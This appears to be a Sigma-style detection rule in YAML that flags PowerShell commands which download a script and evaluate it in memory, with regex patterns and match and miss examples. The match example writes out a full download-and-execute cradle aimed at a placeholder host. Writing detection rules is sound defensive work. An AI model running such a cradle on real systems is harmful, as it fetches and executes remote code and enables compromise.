title: PowerShell ran what it downloaded
id: ae22c011-501d-4aa2-9d82-4a28713aeea3
description: >-
  PowerShell fetched a script and evaluated it without saving it.
level: high
tags: [attack.execution, attack.command-and-control, attack.t1059.001, attack.t1105]
logsource:
  product: windows
  category: process_creation
detection:
  selection:
    CommandLine|re|i:
      - (?:\biex\b|invoke-expression).*(?:downloadstring|\biwr\b|invoke-webrequest)
      - (?:downloadstring|\biwr\b|invoke-webrequest).*\|\s*(?:iex|invoke-expression)
  condition: selection
examples:
  match:
    - host.os.type: windows
      process.command_line: powershell IEX((New-Object Net.WebClient).DownloadString('http://x.example/a'))
  miss:
    - host.os.type: windows
      process.command_line: powershell iwr https://x.example/a.zip -OutFile a.zip
